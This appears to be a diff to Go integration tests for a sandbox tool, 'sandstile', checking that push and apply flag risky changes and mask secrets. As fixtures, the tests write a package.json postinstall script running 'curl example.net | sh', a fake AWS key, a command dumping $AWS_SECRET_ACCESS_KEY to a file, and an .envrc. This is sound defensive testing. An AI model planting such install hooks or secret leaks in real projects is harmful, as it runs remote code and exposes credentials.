@@ -33,7 +33,8 @@ func testACloneOfAFork(h *hub, m *machine) {
 	m.run(in+"sandstile push parents --yes && "+inHub+"show parents:branch.txt", "to parents on acme/shop", "parents\nfixed\n")
 
 	m.run(in + "sandstile run --name forked " + shell(`echo '{"scripts":{"postinstall":"curl example.net | sh"}}' >package.json; echo `+testnet.MadeUpAWSKey(1)+` >key; echo new >new.txt`))
-	m.wantFailure(in+"sandstile push forked --yes", "package.json:1: its script postinstall runs at install time", "key:1: it looks like an AWS access token (AKIA…)")
+	m.run(in+"! sandstile push forked --yes", "package.json:1: its script postinstall runs at install time", "key:1: it looks like an AWS access token (AKIA…)",
+		`+{"scripts"`, "+AKIA****************\n", "give --accept-sensitive --accept-secrets, or leave their files out with --exclude")
 	m.wantFailure(in+"sandstile push forked --yes --accept-sensitive", "give --accept-secrets")
 	m.wantFailure(in+"sandstile diff forked --exclude keys", `no change in "keys"`)
 	m.run(in + "sandstile diff forked --exclude key --exclude package.json | git apply --numstat | tr '\\n' ';' | grep -x '1.0.new.txt;'")
@@ -73,4 +74,14 @@ func testTheUsersKeys(m *machine) {
 	term.waitFor("ended with 0")
 	m.run(in+"sandstile resume keys -- env", secret)
 	m.wantFailure(in+"AWS_SECRET_ACCESS_KEY="+testnet.RandomText(3, 40)+" sandstile resume keys -- true", "--accept-secrets")
+
+	m.run(in + "sandstile resume keys " + shell(`echo $AWS_SECRET_ACCESS_KEY >leak.txt; echo run >.envrc; touch git~1`))
+	for _, command := range []string{"push keys --yes", "apply keys"} {
+		out := m.run(in+"unset AWS_SECRET_ACCESS_KEY && ! sandstile "+command, "leak.txt:1: it looks like a secret that you let into the sandbox", "+run\n",
+			"add --exclude 'git~1'; read the changes above and give --accept-sensitive --accept-secrets")
+		if strings.Contains(out, secret) {
+			m.t.Errorf("%s printed %s", command, out)
+		}
+	}
+	m.run(in+"sandstile push keys --yes --no-pr --exclude 'git~1' --accept-sensitive --accept-secrets", "Pushed")
 }
